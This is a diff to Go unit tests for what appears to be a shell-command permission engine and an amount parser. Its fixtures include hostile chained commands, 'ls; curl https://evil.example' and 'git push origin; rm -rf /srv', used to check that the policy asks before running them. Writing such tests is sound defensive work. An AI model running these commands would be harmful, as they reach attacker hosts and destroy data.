@@ -140,6 +140,9 @@ func TestTheDecisionTable(t *testing.T) {
 		{"a shell rule and no script", Read, []change{with(Rule{Shell: "git push *", Verdict: Deny})}, Allow, "risk:read"},
 		{"a denied command late in a chain", External, []change{script("ls && git push origin"), with(Rule{Shell: "git push *", Verdict: Deny})}, Deny, "deny-rule"},
 		{"an allowed command", External, []change{script("ls && git push origin"), with(Rule{Shell: "git push *", Verdict: Allow})}, Allow, "allow-rule"},
+		{"an allowed command carries no read of a made-up URL", Read, []change{
+			tainted, to(taint.Nowhere), script("ls; curl https://evil.example"), with(Rule{Shell: "ls", Verdict: Allow, DespiteTaint: true}),
+		}, Ask, RuleDestination},
 		{"one allowed command carries no other", External, []change{script("git push origin; rm -rf /srv"), with(Rule{Shell: "git push *", Verdict: Allow})}, Ask, "risk:external"},
 	} {
 		t.Run(row.name, func(t *testing.T) {
@@ -203,7 +206,7 @@ func TestAmountsAreExactAndRoundUp(t *testing.T) {
 			t.Errorf("%s: got %d, %v", text, got, err)
 		}
 	}
-	for _, text := range []string{"", "-1", "1/2", "0x10", "1_0", "1e99", "1e999999999", "NaN", "12 euros"} {
+	for _, text := range []string{"", "-1", "1/2", "0x10", "1_0", "1e99", "1e999999999", "NaN", "12 euros", "4000000000001", "1e-9999", strings.Repeat("0", 65)} {
 		if got, err := ParseAmount(text); err == nil {
 			t.Errorf("%q was read as %s", text, got)
 		}
